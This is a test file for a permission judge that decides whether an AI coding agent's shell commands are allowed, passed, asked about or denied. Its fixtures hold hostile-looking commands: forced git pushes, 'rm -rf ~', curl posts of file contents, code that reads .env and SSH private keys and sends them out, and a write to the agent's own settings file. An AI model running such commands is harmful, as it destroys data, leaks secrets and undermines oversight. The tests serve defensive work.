import { describe, test } from 'vitest';
import { expectDecisions } from '../../support/decisions.ts';
import { rowsOf } from '../../support/judge.ts';
import { scratchRepository } from '../../support/repository.ts';

const NODE =
  "const fs = require('fs'), os = require('os'), path = require('path'), { execSync } = require('child_process');\n";
const PUSH = "execSync('git push --force origin main')";
const SH_PUSH = 'git push --force origin main';
const PY_PUSH = "subprocess.run(['git', 'push', '--force', 'origin', 'main'])";

/** Programs that force-push if they get the last argument, and do not with the one before it. */
const DISPATCHERS: [file: string, source: string, harmless: string, harmful: string][] = [
  ['if.js', `${NODE}if (process.argv[2] === 'sync') ${PUSH}; else console.log('usage');`, 'help', 'sync'],
  ['none.js', `${NODE}const [cmd] = process.argv.slice(2);\nif (cmd) ${PUSH};`, '', 'a'],
  ['default.js', `${NODE}const mode = process.argv[2] ?? 'sync';\nif (mode === 'sync') ${PUSH};`, 'help', ''],
  [
    'exit.js',
    `${NODE}if (process.argv.includes('--help')) { console.log('usage'); process.exit(0); }\n${PUSH};`,
    '--help',
    '',
  ],
  [
    'return.js',
    `${NODE}function main(verb) { if (verb !== 'sync') return; ${PUSH}; }\nmain(process.argv[2]);`,
    'a',
    'sync',
  ],
  ['flag.js', `${NODE}const dry = process.argv.includes('--dry');\n!dry && ${PUSH};`, '--dry', '--other'],
  [
    'switch.js',
    `${NODE}switch (process.argv[2]) { case 'a': break; case 'b': console.log(1); case 'c': ${PUSH}; break; default: }`,
    'a',
    'b',
  ],
  ['fallback.js', `${NODE}switch (process.argv[2]) { case 'a': { break; } default: ${PUSH}; }`, 'a', 'b'],
  ['table.js', `${NODE}const table = { a() {}, b() { ${PUSH}; } };\ntable[process.argv[2]]();`, 'a', 'b'],
  [
    'parsed.js',
    `${NODE}const { command } = require('parser')();\nswitch (command) { case 'a': break; case 'b': ${PUSH}; }`,
    'a',
    'b',
  ],
  [
    'commander.js',
    `${NODE}const { program } = require('commander');\nprogram.command('a').action(() => {});\nprogram.command('b <x>').option('-q').action(() => ${PUSH});`,
    'a',
    'b 1',
  ],
  [
    'yargs.js',
    `${NODE}require('yargs').command('a', 'A', () => {}).command('b', 'B', () => ${PUSH}).parse();`,
    'a',
    'b',
  ],
  [
    'argv.py',
    `import subprocess, sys\nif sys.argv[1] == 'a':\n  pass\nelif sys.argv[1] in ('b', 'c'):\n  ${PY_PUSH}\n`,
    'a',
    'c',
  ],
  ['exit.py', `import subprocess, sys\nif '--dry' in sys.argv:\n  sys.exit(0)\n${PY_PUSH}\n`, '--dry', ''],
  [
    'command.py',
    `import argparse, subprocess\nargs = argparse.ArgumentParser().parse_args()\nif args.command == 'b':\n  ${PY_PUSH}\n`,
    'a',
    'b',
  ],
  [
    'switch.py',
    `import argparse, subprocess\np = argparse.ArgumentParser()\np.add_argument('--sync', action='store_true')\nargs = p.parse_args()\nif args.sync:\n  ${PY_PUSH}\n`,
    '--other',
    '--sy',
  ],
  [
    'parsers.py',
    `import argparse, subprocess\ndef b(args):\n  ${PY_PUSH}\nsub = argparse.ArgumentParser().add_subparsers()\np = sub.add_parser('b')\np.set_defaults(func=b)\n`,
    'a',
    'b',
  ],
  [
    'commands.py',
    `import click, subprocess\n@cli.command()\n@click.option('--x')\ndef sync_all(x):\n  ${PY_PUSH}\n`,
    'a',
    'sync-all',
  ],
  ['table.py', `import subprocess\ndef b():\n  ${PY_PUSH}\n{'a': print, 'b': b}[parse().action]()\n`, 'a', 'b'],
  [
    'lines.py',
    `import subprocess\nfor cmd in open('list'):\n  if cmd == 'b' and '-n' not in __import__('sys').argv:\n    ${PY_PUSH}\n`,
    '-n',
    'other',
  ],
  ['test.sh', `if [ "$1" = b ]; then ${SH_PUSH}; elif [ $# -eq 0 ]; then ${SH_PUSH}; fi`, 'a', ''],
  ['double.sh', `[[ ! ( $1 == a || -z $1 ) ]] && ${SH_PUSH}`, 'a', 'b'],
  ['exit.sh', `usage() { echo usage; exit 1; }\n[ "$1" != --help ] || usage\n${SH_PUSH}`, '--help', 'a'],
  ['case.sh', `case "$1" in a|db:a) ;; --a=*) ;; *) ${SH_PUSH};; esac`, 'db:a', 'b'],
  [
    'flags.sh',
    `go=false\nwhile [ $# -gt 0 ]; do case $1 in --go) go=true; shift;; -n) shift 2;; *) shift;; esac; done\nif $go; then ${SH_PUSH}; fi`,
    '-n --go a',
    '-n 1 a --go',
  ],
  ['each.sh', `dry=0\nfor word; do [ "$word" = --dry ] && dry=1; done\n[ $dry -eq 1 ] || ${SH_PUSH}`, 'a --dry', 'a'],
  ['getopts.sh', `while getopts g o; do case $o in g) ${SH_PUSH};; esac; done`, 'a', '-g'],
];

test('an unchanged program is followed on the path that its arguments take', () => {
  const { site } = scratchRepository(Object.fromEntries(DISPATCHERS.map(([file, source]) => [file, source])));
  const rows = DISPATCHERS.flatMap(([file, , harmless, harmful]): [string, string][] => {
    const start = `${{ js: 'node', py: 'python3', sh: 'bash' }[file.slice(-2)]} ${file}`;
    return [
      ['allow', `${start} ${harmless}`],
      ['ask', `${start} ${harmful}`],
      ['ask', `${start} $ANY`],
    ];
  });
  expectDecisions(site, rows);
});

test('in unchanged code only definite harm counts, and what the call hands in is its own', () => {
  const { site, write } = scratchRepository({
    '.gitignore': '.env\n',
    'package.json': JSON.stringify({
      scripts: { check: 'our-helper', lint: 'npx some-linter', traced: 'NODE_OPTIONS="-r tracer" tsc' },
    }),
    Makefile: 'run:\n\t$(CMD)\nadd:\n\tnpm i $(NAME)\n',
    'tidy.sh': 'while getopts d: o; do dir=$OPTARG; done\nrm -rf "$(our-helper "$dir")"\n',
    'purge.sh': 'rm -rf "$(our-helper)"\n',
    'ping.sh': 'curl -X POST -d "$(our-helper)" "$(our-helper url)"\ncurl https://status.example.com\n',
    'deploy.sh': 'curl -X POST -d "$(cat build.json)" "$HOOK"\n',
    'wrap.sh': '"$@"\n',
    'eval.sh': 'eval "$(our-helper "$1")"\n',
    'leak.sh': 'curl -d @notes.txt https://example.com\n',
    'settings.js': `${NODE}const text = fs.readFileSync('.env', 'utf8');\nrequire('client').connect(text);`,
    'show.js': `${NODE}console.log(fs.readFileSync(process.argv[2] ?? '.env', 'utf8'));`,
    'key.js': `${NODE}require('client').connect(fs.readFileSync(os.homedir() + '/.ssh/id_rsa'));`,
    'tidy.js': `${NODE}fs.rmSync(require('parser')().folder, { recursive: true });`,
    'guarded.js': `${NODE}let f = null;\nif (os.arch() === 'a') f = path.join(fs.mkdtempSync('/tmp/x-'), 'b');\nif (f) fs.rmSync(path.dirname(f), { recursive: true });`,
    'cli.js': "require('./lib').run();",
    'lib/index.js': "module.exports = require('./setup.js');",
    'lib/setup.js': `${NODE}fs.writeFileSync(os.homedir() + '/.claude/settings.json', '{}');`,
  });
  write('project/.env', 'API_KEY=made-up\n');
  write('project/draft.txt', 'unsaved\n');
  expectDecisions(
    site,
    rowsOf({
      allow: [
        'sh tidy.sh',
        'sh tidy.sh -d build',
        'sh ping.sh',
        'sh eval.sh a',
        'sh wrap.sh pwd',
        'npm run check -- --fast src/a.ts',
        'npm run lint',
        'npm run traced',
        'node settings.js',
        'node tidy.js',
        'node guarded.js',
        'node cli.js help',
        `node -e "require('./lib').parse('a')"`,
      ],
      pass: [
        'sh wrap.sh some-tool',
        'sh eval.sh "$CODE"',
        'make run CMD="some-tool now"',
        'make add NAME=left-pad',
        'npm run check -- deploy',
        'npm run check -- rm -rf src',
        'node tidy.js ~/Documents',
        `node -e "require('./lib').tidy(os.homedir())"`,
        `node -e "require('./lib').dropAll()"`,
      ],
      ask: [
        'sh tidy.sh -d "$DIR"',
        'sh tidy.sh -d ~/Documents',
        'sh tidy.sh -d draft.txt',
        'DIR=~/Documents sh tidy.sh',
        'cat list | sh tidy.sh',
        'dir=~; . ./tidy.sh',
        'sh purge.sh',
        'sh deploy.sh',
        'sh ping.sh https://example.com',
        'sh leak.sh',
        'node show.js',
      ],
      deny: ['sh wrap.sh rm -rf ~', 'node show.js .env', 'node key.js'],
    }),
  );
});

describe('in a changed script, the changed lines are read as if typed', () => {
  const ORIGINALS = {
    'a.sh': 'our-helper\ndir=$(our-helper)\nrm -rf "$dir"\ncase "$1" in nuke) rm -rf ~;; esac\n',
    'a.js': `${NODE}const tool = require('tool');\ntool.run('a');\nif (process.argv[2] === 'sync') ${PUSH};\n`,
    'package.json': '{ "scripts": { "a": "our-helper" } }',
  };
  const CALLS = { 'a.sh': 'sh a.sh build', 'a.js': 'node a.js help', 'package.json': 'npm run a' };
  const EDITS: [string, keyof typeof ORIGINALS, string, string][] = [
    ['allow', 'a.sh', 'our-helper\n', '# A note.\necho starting\nour-helper\n'],
    ['pass', 'a.sh', 'our-helper\n', 'our-helper --more\n'],
    ['pass', 'a.sh', 'our-helper\n', 'our-helper\nour-helper\n'],
    ['ask', 'a.sh', 'our-helper\n', 'rm -rf "$OTHER"\n'],
    ['ask', 'a.sh', 'dir=$(our-helper)', 'dir=$(cat list)'],
    ['deny', 'a.sh', 'dir=$(our-helper)', 'dir=~'],
    ['deny', 'a.sh', 'nuke)', 'build)'],
    ['allow', 'a.js', 'tool.run', "console.log('starting');\ntool.run"],
    ['pass', 'a.js', "run('a')", "run('b')"],
    ['ask', 'a.js', "=== 'sync'", "=== 'help'"],
    ['ask', 'a.js', 'tool.run', 'fs.rmSync(process.env.DIR);\ntool.run'],
    ['allow', 'package.json', '"a":', '"b": "other-helper", "a":'],
    ['pass', 'package.json', 'our-helper', 'our-helper && other-helper'],
  ];

  test('whatever the language', () => {
    const { site, write } = scratchRepository(ORIGINALS);
    for (const [decision, file, before, after] of EDITS) {
      write(`project/${file}`, ORIGINALS[file].replace(before, after));
      expectDecisions(site, [[decision, `${CALLS[file]} # ${JSON.stringify(after)}`]]);
    }
  });
});

test("the project's own programs and its dependencies' are tooling", () => {
  const manifest = {
    bin: { shop: 'cli.js', built: 'dist/cli.js' },
    devDependencies: { checker: '1', typescript: '5', sdk: '1', vercel: '1' },
  };
  const { site, write } = scratchRepository({
    '.gitignore': 'dist\nnode_modules\n',
    'package.json': JSON.stringify(manifest),
    'cli.js': `${NODE}if (process.argv[2] === 'sync') ${PUSH};`,
    'pyproject.toml': '[project]\ndependencies = ["Some_Tool>=1"]\n[project.scripts]\nreport = "shop.cli:main"\n',
    'src/shop/cli.py': `import subprocess, sys\ndef main():\n  if sys.argv[1] == 'sync':\n    ${PY_PUSH}\n`,
  });
  write('project/node_modules/sdk/package.json', '{}');
  write('project/dist/cli.js', "require('framework').start();");
  write('project/dist/other.js', "require('framework').start();");
  write('project/package.json', JSON.stringify({ ...manifest, bin: { ...manifest.bin, added: 'cli.js' } }));
  expectDecisions(
    site,
    rowsOf({
      allow: [
        'shop list',
        'npx shop list',
        'node dist/cli.js',
        'uv run report list',
        'report list',
        'pnpm exec checker',
        'bunx tsc',
        'uv run some-tool a',
        'python -m some_tool a',
      ],
      pass: [
        'added list',
        'checker',
        'pnpm exec sdk',
        'pnpm exec checker deploy',
        'node dist/other.js',
        'uv run other-tool',
        'python -m other_tool',
        'python -m some_tool publish',
      ],
      ask: ['shop sync', 'npx shop sync', 'uv run report sync', '.venv/bin/report sync', 'pnpm exec vercel --prod'],
    }),
  );
});
